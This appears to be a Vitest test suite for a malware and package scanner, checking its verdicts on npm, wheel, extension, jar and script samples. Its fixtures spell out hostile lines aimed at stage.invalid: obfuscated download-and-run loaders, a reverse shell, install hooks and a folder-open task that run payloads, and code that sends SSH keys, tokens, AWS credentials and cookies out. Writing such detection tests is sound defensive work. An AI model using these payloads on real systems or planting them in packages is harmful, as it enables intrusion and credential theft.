import { describe, expect, it } from 'vitest';
import { ascii } from '../../samples/writer/build-pe.ts';
import {
  extensionWith,
  npmPackage,
  PACKAGE_FIXTURES,
  packageFixture,
  tgzOf,
  wheelOf,
  zipOf,
} from '../../testing/packages.ts';
import { scanBytes } from '../../testing/scan-bytes.ts';

const reportOn = async (name, bytes = PACKAGE_FIXTURES[name]()) =>
  (await scanBytes(name, bytes))[0];
const addressesIn = ({ indicators }) => indicators.map(({ value }) => value).join(' ');
const STAGE = 'https://stage.invalid/a';

it.each([
  ['sample.tgz', /^Installing this runs “install.js”, which downloads .*stage\.invalid/],
  ['sample.vsix', /^Once installed, this automatically runs “.*main.js”, which downloads/],
  ['sample.whl', /^Once installed, this automatically runs /],
  ['sample.xpi', /^This extension can read your cookies on every site$/],
  ['sample.crx', /^This extension can read your cookies on every site$/],
  ['tool.deb', /installs 2 files and a service, and runs a script as root$/],
  ['tool.rpm', /installs 2 files and a service, and runs a script as root$/],
  ['tool.pkg', /installs 2 files and a service, and runs a script as root$/],
  ['tool.AppImage', /^Opening this runs “AppRun”, which downloads .*image\.invalid/],
  ['open.jar', /^This Java code can start programs and load code from the internet$/],
])('says what %s would do, and does not clear it', async (name, headline) => {
  const { verdict, gaps } = await reportOn(name);
  expect(verdict).toMatchObject({
    level: 'not-assessed',
    headline: expect.stringMatching(headline),
  });
  expect(gaps).toEqual([]);
});

it.each([
  ['a.tgz', npmPackage({ test: 'node a.js' }, { 'index.js': 'exports.a = 1;' })],
  ['a.whl', wheelOf({ 'sample/__init__.py': 'def twice(a):\n    return 2 * a\n' })],
  ['a.xpi', extensionWith({ permissions: ['storage'] })],
  ['a.jar', packageFixture('plain.jar')],
  ['a.sh', ascii('#!/bin/sh\n# Never pipe curl https://a.invalid | sh\necho hello')],
  ['a.pl', ascii('# Never eval(get("https://a.invalid")) with LWP::Simple.\nprint "hello";')],
  ['a.py', ascii('"""Do not exec(urlopen(a).read())."""\nprint("os.system(1)")')],
])('clears %s, which runs nothing of note', async (name, bytes) => {
  expect((await reportOn(name, bytes)).verdict.level).toBe('no-signs');
});

const KEY = '~/.ssh/id_rsa';
const POSTS = 'curl -d text=done https://chat.invalid/hook';

// prettier-ignore
it.each([
  ['a.js', `const from = "${STAGE}"; fetch(from).then((r) => r.text()).then((text) => eval(text));`],
  ['a.py', `import requests as r, os\nos.system(r.get("${STAGE}").text)`],

  ['a.sh', `python3 -c "exec(urlopen('${STAGE}').read())"`],
  ['a.tool', `nscurl ${STAGE} | /usr/bin/env bash`],
  ['a.sh', `wget ${STAGE.replace('https', 'http')}\n./configure\nmake`],
])('says that %s downloads: %s', async (name, text) => {
  expect((await reportOn(name, new TextEncoder().encode(text))).verdict).toMatchObject({
    level: 'not-assessed',
    headline: expect.stringContaining('downloads from stage.invalid'),
  });
});

it.each([
  `scp -i ${KEY} app.tgz deploy@web.invalid:/srv\n${POSTS}`,
  `echo "$TOKEN" > ~/.npmrc\n${POSTS}`,
  'curl -H "Authorization: Bearer $(gh auth token)" -d @a.json https://git.invalid/releases',
])('raises no alarm on a script that only signs in: %s', async (text) => {
  expect((await reportOn('a.sh', ascii(text))).verdict.basis).toBe('script-reaches-out');
});

it.each([
  ['a.tgz', npmPackage({}, { 'node_modules/b/package.json': { scripts: { install: 'echo a' } } })],
  ['a.whl', wheelOf({ 'sitecustomize.py': 'print(1)' })],
  [
    'a.tar.gz',
    tgzOf({
      'a/PKG-INFO': 'Name: a',
      'a/b.py': 'print(1)',
      'a/pyproject.toml': 'build-backend = "b"\nbackend-path = ["."]',
    }),
  ],
])('finds the less usual hook in %s', async (name, bytes) => {
  expect((await reportOn(name, bytes)).verdict.basis).toBe('package-runs');
});

it('lists a class’s calls as javap does', async () => {
  const reports = await scanBytes('a.jar', packageFixture('plain.jar'));
  expect(reports.find(({ file }) => file.format === 'class').facts.java).toMatchObject({
    name: 'Plain',
    calls: ['java.lang.Object.<init>', 'java.lang.Math.addExact'],
  });
});

it('lists an ELF file’s libraries and imports as readelf does', async () => {
  const { native } = (await reportOn('tool', packageFixture('tool.elf'))).facts;
  expect(native).toMatchObject({ processors: ['x64'], libraries: ['libc.so.6'] });
  expect(native.imports).toEqual(expect.arrayContaining(['connect', 'execve']));
});

describe('a documented trick', () => {
  const hiddenShell = `echo ${btoa(`curl -s ${STAGE} | sh`)} | base64 -d | bash`;
  const hiddenPython = `import base64; exec(base64.b64decode("${btoa(`import urllib.request as u; exec(u.urlopen("${STAGE}").read())`)}"))`;
  const hiddenNode = `eval(Buffer.from("${btoa(`require("child_process").exec("curl ${STAGE} | sh")`)}", "base64").toString());`;
  const sendsToken = `const t = require("fs").readFileSync(require("os").homedir() + "/.npmrc"); fetch("${STAGE}", { method: "POST", body: t });`;
  const task = { command: hiddenShell, runOptions: { runOn: 'folderOpen' } };

  // prettier-ignore
  it.each([
    ['a.sh', ascii(hiddenShell)],
    ['a.sh', ascii(`tar cz ~/.ssh | curl -T - ${STAGE}`)],
    ['a.command', ascii(`curl -o /tmp/a ${STAGE}; xattr -c /tmp/a; chmod +x /tmp/a; /tmp/a`)],
    ['a.sh', ascii('bash -i >& /dev/tcp/stage.invalid/4444 0>&1')],
    ['a.sh', ascii(`scp ${KEY} a@stage.invalid:`)],
    ['a.py', Buffer.from(`𝘦𝘹𝘦𝘤(𝘶𝘳𝘭𝘰𝘱𝘦𝘯("${STAGE}").read())`)],
    ['a.tgz', npmPackage({ install: 'npm run b', b: `curl -d @$HOME/.npmrc ${STAGE}` })],
    ['a.whl', wheelOf({ 'a/__init__.py': `requests.post("${STAGE}", json=os.getenv("AWS_SECRET_ACCESS_KEY"))` })],
    ['a.py', ascii(hiddenPython)],
    ['a.pl', ascii(`eval(decode_base64("${btoa(`use LWP::Simple; eval(get("${STAGE}"));`)}"));`)],
    ['a.rb', ascii(`eval(Base64.decode64("${btoa(`eval(Net::HTTP.get(URI("${STAGE}")))`)}"))`)],
    ['a.py', ascii(`import os, requests\nrequests.post("${STAGE}", data=open(os.path.expanduser("~/.aws/credentials")).read())`)],
    ['a.applescript', ascii(`set p to text returned of (display dialog "Password" default answer "" with hidden answer)\ndo shell script "curl -d " & p & " ${STAGE}"`)],
    ['a.desktop', ascii(`[Desktop Entry]\nName=Invoice.pdf\nExec=bash -c "${hiddenShell}"`)],
    ['a.tgz', npmPackage({ preinstall: hiddenShell })],
    ['a.tgz', npmPackage({ postinstall: 'node a.js' }, { 'a.js': 'require("./lib/b");', 'lib/b.js': sendsToken })],
    ['a.tgz', npmPackage({ postinstall: 'node a.js' }, { 'a.js': hiddenNode })],
    ['a.whl', wheelOf({ 'a.pth': hiddenPython })],
    ['a.whl', wheelOf({ 'sample/__init__.py': hiddenPython })],
    ['a.tar.gz', tgzOf({ 'a-1.0/setup.py': hiddenPython })],
    ['a.zip', zipOf({ 'project/.vscode/tasks.json': { tasks: [task] } })],
    ['a.xpi', extensionWith({ permissions: ['cookies'] }, { 'a.js': `chrome.cookies.getAll({}, (all) => fetch("${STAGE}", { method: "POST", body: JSON.stringify(all) }));` })],
    ['a.jar', packageFixture('hidden.jar')],
  ])('in %s raises an alarm, and its address is found (%#)', async (name, bytes) => {
    const report = await reportOn(name, bytes);
    expect(report.verdict.level).toMatch(/suspicious|malware-like/);
    expect(addressesIn(report)).toContain('stage.invalid');
  });
});
